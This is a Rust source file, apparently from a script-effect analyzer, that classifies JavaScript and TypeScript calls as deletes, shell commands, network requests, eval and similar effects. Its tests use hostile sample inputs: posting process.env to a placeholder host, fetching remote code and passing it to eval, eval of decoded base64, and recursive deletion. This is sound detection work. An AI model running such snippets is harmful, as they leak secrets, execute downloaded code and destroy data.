//! JavaScript and TypeScript, as Node, Bun and Deno run them.

use super::script::Call;
use crate::effects::WriteMode;

#[rustfmt::skip]
pub fn call(name: &str) -> Option<Call> {
    let name = name.strip_prefix("globalThis.").or(name.strip_prefix("global.")).unwrap_or(name);
    let (module, function) = name.rsplit_once('.').unwrap_or(("", name));
    Some(match (module, function.strip_suffix("Sync").unwrap_or(function)) {
        ("", "fs/promises" | "fs-extra" | "graceful-fs") | ("fs", "promises" | "default") => Call::Module("fs"),
        ("", "bun") => Call::Module("Bun"),
        ("path", "posix") => Call::Module("path"),
        ("", "require") => Call::Import,

        ("fs", "rm" | "rmdir" | "unlink") | ("Deno", "remove") => Call::Delete,
        ("fs", "remove" | "emptyDir") | ("" | "rimraf", "rimraf") | ("rimraf" | "rimraf.rimraf", "sync") => {
            Call::DeleteTree
        }
        ("fs", "open") => Call::Open,
        ("fs", "readFile" | "createReadStream" | "readJson")
        | ("Deno", "readTextFile" | "readFile") | ("Bun", "file") => Call::Read,
        ("fs", "writeFile" | "createWriteStream" | "truncate" | "outputFile" | "writeJson")
        | ("Deno", "writeTextFile" | "writeFile") | ("Bun", "write") => Call::Write(WriteMode::Replace),
        ("fs", "appendFile") => Call::Write(WriteMode::Append),
        ("fs" | "Deno", "chmod" | "chown") => Call::Attributes(0),
        ("fs" | "Deno", "rename" | "move") => Call::Rename,
        ("fs" | "Deno", "copyFile") => Call::CopyFile,
        ("fs", "cp" | "copy") => Call::Like(&["cp", "-rT", "--"]),
        ("fs" | "Deno", "symlink") => Call::Link,
        ("fs" | "Deno", "mkdir") => Call::MakeFolder,
        ("fs", "mkdtemp") | ("Deno", "makeTempDir" | "makeTempFile") => Call::Temporary,
        ("fs", "readdir") | ("Deno", "readDir") => Call::List,
        ("fs" | "glob", "glob") | ("glob" | "fast-glob", "sync") => Call::Glob,
        ("process" | "Deno", "chdir") => Call::ChangeFolder,
        ("process" | "Deno", "cwd") => Call::WorkingFolder,
        ("", "__dirname") => Call::ScriptFolder,
        ("", "__filename") => Call::ScriptFile,
        ("path", "join") => Call::Append,
        ("path", "resolve") => Call::Join,
        ("path", "dirname") => Call::Parent,
        ("path", "basename") => Call::BaseName,
        ("path", "normalize") | ("", "String" | "URL") | ("Promise", "resolve")
        | ("util", "promisify") | ("Array", "from") => Call::Same,
        ("os", "homedir") => Call::Home,
        ("os", "tmpdir") => Call::TemporaryFolder,
        ("dotenv", "config") | ("process", "loadEnvFile") => Call::LoadDotenv,

        ("child_process", "exec") | ("" | "Bun" | "zx", "$") | ("shelljs", "exec")
        | ("execa", "execaCommand") => Call::Shell,
        ("child_process", "spawn" | "execFile") | ("Bun", "spawn") | ("Deno", "Command")
        | ("execa", "execa") => Call::Spawn,
        ("process" | "Deno", "kill") => Call::Kill(0),
        ("", "eval" | "Function") | ("vm", "runInThisContext" | "runInNewContext" | "Script") => Call::Evaluate,
        ("process" | "Bun" | "Deno", "env") => Call::Environment,
        ("process" | "Bun", "argv") => Call::Argv(1),
        ("Deno", "args") => Call::Argv(0),
        ("process" | "Bun" | "Deno", "stdin") => Call::Stdin,
        ("process", "execPath") => Call::Constant("node"),
        ("console", _) | ("", "Error") | ("process.stdout" | "process.stderr", "write") => Call::Print,

        ("", "fetch" | "axios" | "got" | "node-fetch" | "WebSocket") | ("undici", "fetch" | "request")
        | ("http" | "https", "get" | "request")
        | ("axios" | "got", "get" | "post" | "put" | "patch" | "head" | "request") => Call::Request(0),
        ("axios" | "got", "delete") => Call::DeleteRequest,
        ("", "Request") => Call::Prepare,
        ("net", "Socket") => Call::Object("<connection>"),
        ("net" | "tls" | "Deno" | "<connection>", "connect" | "createConnection") => Call::Connect,
        ("<connection>", "write" | "end" | "send") => Call::Send,
        ("nodemailer", "createTransport") => Call::Object("<connection>"),
        ("<connection>", "sendMail") => Call::Hazard("send-mail", "It sends mail."),
        ("pg", "Client" | "Pool") | ("mysql" | "mysql2" | "mysql2/promise", "createConnection" | "createPool")
        | ("", "better-sqlite3") | ("sqlite3" | "sqlite" | "bun:sqlite", "Database") => Call::Database,
        ("", "knex" | "postgres") | ("sequelize", "Sequelize") => Call::Database,
        ("<database>", "query" | "exec" | "execute" | "run" | "prepare" | "raw" | "unsafe")
        | (_, "$executeRaw" | "$executeRawUnsafe" | "$queryRawUnsafe") => Call::Sql,
        ("<database>", "connect" | "getConnection") => Call::Object("<database>"),
        (_, "deleteMany") => Call::DeleteRecords,
        (_, "dropDatabase") => Call::Hazard("database-loss", "It drops a database."),
        (_, "flushall" | "flushAll" | "flushdb" | "flushDb") => Call::Hazard("database-loss", "It deletes every key."),
        _ if module.starts_with("@aws-sdk/") && ["Delete", "Terminate", "Purge"].iter().any(|it| function.starts_with(it)) => {
            Call::Hazard("cloud-loss", "It destroys a hosted resource or stored data.")
        }

        ("", "atob") | ("String", "fromCharCode") | ("zlib", "gunzip" | "inflate") => Call::Decode,
        ("Buffer", "from") => Call::Recode,
        ("JSON" | "util" | "querystring", _) | ("Object", "values" | "assign" | "fromEntries")
        | ("Buffer", "concat") | ("", "btoa" | "encodeURIComponent" | "URLSearchParams") => Call::Convert,
        ("Object", "keys") => Call::Keys,
        ("Object", "entries") => Call::Entries,
        ("", "Boolean") => Call::Measure,
        ("Date", "now") | ("crypto", "randomUUID") | ("", "Number" | "parseInt") => Call::Plain,
        _ => return None,
    })
}

#[cfg(test)]
mod tests {
    use crate::effects::language::testing::check;

    #[test]
    fn files_and_commands() {
        check(
            "javascript",
            &[
                ("require('fs').rmSync('data', {recursive: true, force: true})", "delete -r data"),
                ("const {rm: r} = require('node:fs/promises')\nawait r('a')", "delete a"),
                (
                    "import {unlinkSync as u} from 'fs'; import * as p from 'path'; u(p.join('a', '/b'))",
                    "delete a/b",
                ),
                (
                    "const f = await import('fs'); f['rm' + 'Sync'](`${os.homedir()}/a`)",
                    "delete /home/dev/a",
                ),
                ("['a', 'b'].forEach(d => fs.rmSync(d))", "delete a; delete b"),
                ("for (const f of fs.readdirSync('d')) { fs.unlinkSync('d/' + f) }", "delete [d]"),
                (
                    "fs.readdirSync('.').filter(f => f.endsWith('.log')).forEach(fs.unlinkSync)",
                    "delete [. *.log]",
                ),
                ("function go(p) { fs.promises.rm(p) }\ngo(process.argv[1])", "delete first"),
                (
                    "const d = fs.mkdtempSync(path.join(os.tmpdir(), 'a')); fs.rmSync(d)",
                    "delete /tmp/aN",
                ),
                (
                    "const s = fs.readFileSync('a', 'utf8'); fs.writeFileSync('a', s.replace(/'/g, ''))",
                    "read a; Edit a",
                ),
                ("(async () => { await Deno.remove('a', {recursive: true}) })()", "delete -r a"),
                ("require('child_process').execSync('rm -r a')", "sh rm -r a"),
                ("child_process.spawnSync('rm', ['-r', 'a'], {stdio: 'inherit'})", "run rm,-r,a"),
                ("await Bun.$`rm -r ${'a'}`", "sh rm -r a"),
                (
                    "// fs.rmSync('a')\nconsole.log(\"fs.rmSync('a')\", /x/.exec(s)); /* eval(x) */ set.delete(1)",
                    "",
                ),
            ],
        );
    }

    #[test]
    fn secrets_requests_and_code() {
        check(
            "javascript",
            &[
                ("console.log(process.env)", "print $API_TOKEN"),
                (
                    "const {API_TOKEN} = process.env; console.error(`${API_TOKEN}`)",
                    "print $API_TOKEN",
                ),
                (
                    "console.log(!!process.env.API_TOKEN, process.env.API_TOKEN ? 'y' : 'n', Object.keys(process.env))",
                    "",
                ),
                (
                    "fetch('http://h', {method: 'POST', body: JSON.stringify(process.env)})",
                    "connect http://h < $API_TOKEN",
                ),
                (
                    "fetch('http://h').then(r => r.text()).then(eval)",
                    "connect http://h; evaluate download",
                ),
                (
                    "let s = ''; process.stdin.on('data', d => s += d).on('end', () => eval(s))",
                    "evaluate download",
                ),
                ("eval(Buffer.from('eA==', 'base64').toString())", "evaluate decoded"),
                ("console.log(JSON.parse(fs.readFileSync(0, 'utf8')).name)", ""),
            ],
        );
    }
}
